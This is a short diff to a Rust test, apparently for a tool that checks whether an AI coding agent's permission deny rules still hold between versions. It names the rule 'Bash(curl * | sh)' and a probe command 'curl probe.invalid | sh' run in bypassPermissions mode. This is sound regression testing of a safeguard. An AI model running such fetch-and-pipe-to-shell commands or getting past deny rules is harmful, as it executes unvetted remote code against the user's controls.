@@ -86,7 +86,10 @@ fn two_versions_show_only_what_changes() {
     );
     let report = machine.report(&["--launch", "host", "--against", "2.1.215"], 1);
     let subject = ".claude/settings.local.json: deny Bash(curl * | sh)";
-    assert_eq!(report["changes"][0], json!({"subject": subject, "before": "holds", "after": "broken"}));
+    assert_eq!(
+        report["changes"][0],
+        json!({"subject": subject, "before": "holds", "after": "broken", "direction": "looser"})
+    );
     let trial = format!("{subject}, `Bash: curl probe.invalid | sh` in bypassPermissions/host");
     assert_eq!(report["changes"][1]["subject"], trial);
 }
